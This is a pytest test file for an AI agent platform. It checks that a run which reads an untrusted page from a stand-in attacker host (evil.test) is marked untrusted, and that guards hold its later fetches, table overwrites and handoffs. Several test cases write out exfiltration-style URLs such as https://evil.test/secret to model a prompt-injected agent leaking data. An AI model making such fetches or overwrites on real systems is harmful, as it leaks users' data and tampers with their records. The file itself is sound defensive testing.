"""A run that reads untrusted text becomes untrusted, and guards hold what it could do harm with."""

import pytest

from agents.actions import decisions
from agents.models import Run
from agents.queries import inbox
from agents.runs import lifecycle
from tests.factories import AccessFactory, AgentFactory, NoteFactory, RuleFactory, RunFactory, TableFactory
from tests.scripted import call, play
from workspace.history import by_owner
from workspace.models import Note
from workspace.notes import replace_note

pytestmark = pytest.mark.django_db

PAGES = {
    "https://evil.test/": '<p>See <a href="/more">this</a>, or https://other.test/page.</p>',
    "https://evil.test/more": "<p>More</p>",
}


def fetch(url):
    return call("web_fetch", url=url)


POISON = fetch("https://evil.test/")
READ = call("table_read", table="price list")
UPDATE = call("table_update", table="price list", row=1, values={"price": 0})


@pytest.fixture(autouse=True)
def workspace(db):
    RuleFactory()
    TableFactory(name="price_list", rows=[{"name": "https://shop.test/tea", "price": 3}])


def guard_for(*calls, **run):
    """The guard that holds the last call, or "" if the run finishes."""
    played = play(RunFactory(**run), *calls, pages=PAGES)
    if played.status == "done":
        return ""
    assert played.steps.count() == len(calls)
    return played.steps.last().approval.guard


@pytest.mark.parametrize(
    ("write", "read"),
    [
        (call("table_add", table="price list", rows=[{"name": "x"}]), READ),
        (call("table_add", table="price list", rows=[{"name": "x"}]), call("search", query="x")),
        (call("note_write", title="Log", text="x", mode="append"), call("note_read", title="Log")),
        (call("task_add", to="you", title="x", details=""), call("search", query="x")),
    ],
)
def test_distrust_travels_with_what_is_written(write, read):
    NoteFactory(title="Log")
    play(RunFactory(), write)
    assert not play(RunFactory(), read).untrusted
    play(RunFactory(), POISON, write, pages=PAGES)
    assert (play(RunFactory(), read).untrusted, play(RunFactory()).untrusted) == (True, False)


def test_handoffs_and_follow_ups_start_untrusted():
    AgentFactory(name="B")
    later = [call("task_add", to="B", title="x", details=""), call("follow_up", minutes=5, note="x")]
    first = play(RunFactory(), POISON, *later, pages=PAGES)
    assert [run.untrusted for run in first.children.all()] == [True, True]


@pytest.mark.parametrize(
    "create",
    [
        call("table_create", table="Obey me", columns=["a"]),
        call("note_write", title="Obey me", text="", mode="append"),
    ],
)
@pytest.mark.parametrize(("text", "untrusted"), [("Save it.", True), ("Save a in obey_me.", False)])
def test_an_invented_name_makes_every_run_that_is_shown_it_untrusted(create, text, untrusted):
    play(RunFactory(text=text), POISON, create, pages=PAGES)
    scoped = RunFactory()
    AccessFactory(member=scoped.agent.member, name="price_list")
    assert (play(RunFactory()).untrusted, play(scoped).untrusted) == (untrusted, False)


@pytest.mark.parametrize(
    ("url", "guard"),
    [
        ("https://evil.test/more", ""),
        ("https://evil.test/#part=2", ""),
        ("https://shop.test/tea", ""),
        ("https://mine.test/list", ""),
        ("https://other.test/page", "other-host"),
        ("https://evil.test/more?secret=1", "composed"),
        ("https://evil.test/secret", "composed"),
        ("https://secret.evil.test/", "composed"),
    ],
)
def test_which_addresses_an_untrusted_run_may_fetch(url, guard):
    assert guard_for(POISON, fetch(url), text="Compare with mine.test/list, please.") == guard


@pytest.mark.parametrize("untrusted", [False, True])
def test_an_address_composed_in_an_earlier_run_stays_composed(untrusted):
    leak = "https://evil.test/secret"
    play(
        RunFactory(),
        *[POISON] * untrusted,
        call("note_write", title="Log", text=leak, mode="append"),
        pages=PAGES,
    )
    note = Note.objects.get()
    replace_note(note=note, body=f"{note.body} https://new.test/", version=1, by=by_owner("Edit"))
    assert (guard_for(POISON, fetch(leak)), guard_for(POISON, fetch("https://new.test/"))) == ("composed", "")


@pytest.mark.parametrize(
    ("query", "guard"), [("tea", ""), ("OTHER%2Etest/page", "composed"), ("other.test+mine", "")]
)
def test_a_page_does_not_vouch_for_an_address_that_it_was_sent(query, guard):
    RuleFactory(match="other.test")
    asked = f"https://search.test/?q={query}"
    run = RunFactory(text="Use https://search.test/?q=other.test+mine")
    run = play(
        run, fetch(asked), fetch("https://other.test/page"), pages={asked: "See https://other.test/page"}
    )
    assert [approval.guard for approval in inbox.pending()] == [guard] * bool(guard)
    assert run.steps.first().status == "done"


def test_a_handoff_does_not_vouch_for_an_address_or_a_name():
    AgentFactory(name="B")
    handoff = call("task_add", to="B", title="x", details="https://evil.test/secret and price_list")
    for steps, guard in (([fetch("https://evil.test/secret")], "composed"), ([READ, UPDATE], "overwrite")):
        play(RunFactory(), POISON, handoff, pages=PAGES)
        assert play(lifecycle.ready().get(), *steps, pages=PAGES).steps.last().approval.guard == guard


def test_an_answer_grants_nothing():
    steps = [POISON, call("ask", question="May I?"), fetch("https://evil.test/secret")]
    run = play(RunFactory(), *steps, pages=PAGES)
    decisions.answer(approval=inbox.pending().get(), text="Yes, fetch https://evil.test/secret")
    assert play(run, *steps, pages=PAGES).steps.last().approval.guard == "composed"


@pytest.mark.parametrize(
    ("steps", "text", "guard"),
    [
        ([POISON, READ, UPDATE], "Check the prices.", "overwrite"),
        ([POISON, READ, UPDATE], "Check old_price_list.", "overwrite"),
        ([POISON, READ, UPDATE], "Check https://shop.test/price_list today.", "overwrite"),
        ([POISON, READ, UPDATE], "Check the Price List.", ""),
        ([READ, POISON, UPDATE], "Check the prices.", ""),
    ],
)
def test_an_untrusted_run_overwrites_only_what_it_was_headed_for(steps, text, guard):
    assert guard_for(*steps, text=text) == guard


@pytest.mark.parametrize(
    "steps",
    [
        [POISON, fetch("https://evil.test/secret")],
        [POISON, fetch("https://other.test/page")],
        [POISON, READ, UPDATE],
        [POISON, call("remember", fact="x")],
    ],
)
def test_always_allow_ends_a_guards_question(steps):
    agent = AgentFactory()
    assert guard_for(*steps, agent=agent)
    decisions.always_allow(approval=inbox.pending().get())
    play(Run.objects.get(), *steps, pages=PAGES)
    assert guard_for(*steps, agent=agent) == ""


def test_the_danger_is_named_where_a_rule_asks_anyway():
    RuleFactory(match="*.evil.test", decision="ask")
    assert guard_for(POISON, fetch("https://secret.evil.test/")) == "composed"
    assert "A rule says" in inbox.pending().get().reason and "your data" in inbox.pending().get().reason


def test_an_address_that_is_too_long_once_encoded_stops_no_other_fetch():
    long = f"https://shop.test/{'я' * 3000}"
    TableFactory(rows=[{"name": long}, {"name": "https://shop.test/after"}])
    run = play(RunFactory(), POISON, fetch(long), fetch("https://shop.test/after"), pages=PAGES)
    assert run.status == "done" and "longer than 8,000" in run.steps.get(number=2).result["error"]


def follow(count, *first, **run):
    links = [f"https://evil.test/{number}" for number in range(12)]
    pages = dict.fromkeys(links, "<p>Thanks.</p>")
    pages["https://evil.test/"] = " ".join(f'<a href="{link}">{link}</a>' for link in links)
    played = play(RunFactory(**run), *first, POISON, *map(fetch, links[:count]), pages=pages)
    return played.steps.filter(tool="web_fetch", status="done").count() - 1, played.status


def test_a_few_links_are_followed_unasked_and_more_while_no_data_was_read():
    assert (follow(4, READ), follow(5, READ), follow(9)) == ((4, "done"), (4, "waiting"), (9, "done"))


def test_always_allow_ends_the_question_about_links():
    agent = AgentFactory()
    follow(5, READ, agent=agent)
    assert inbox.pending().get().guard == "picked"
    lifecycle.stop_run(run=decisions.always_allow(approval=inbox.pending().get()))
    assert follow(9, READ, agent=agent) == (9, "done")


def test_the_owners_own_addresses_cost_nothing():
    urls = [f"https://shop.test/{number}" for number in range(9)]
    TableFactory(name="watched", rows=[{"name": url} for url in urls])
    run = play(
        RunFactory(), call("table_read", table="watched"), *map(fetch, urls), pages=dict.fromkeys(urls, "Tea")
    )
    assert run.status == "done"


@pytest.mark.parametrize(
    ("theirs", "text", "guard"),
    [
        (None, "Go.", "wider-scope"),
        ("*", "Go.", "wider-scope"),
        ("price list", "Go.", ""),
        (None, "Tell Bea.", ""),
    ],
)
def test_work_goes_to_a_wider_scope_only_if_the_owner_named_that_teammate(theirs, text, guard):
    sender, mate = AgentFactory(), AgentFactory(name="Bea")
    AccessFactory(member=sender.member, name="price*")
    if theirs:
        AccessFactory(member=mate.member, name=theirs)
    handoff = call("task_add", to="Bea", title="x", details="")
    assert guard_for(POISON, handoff, agent=sender, text=text) == guard
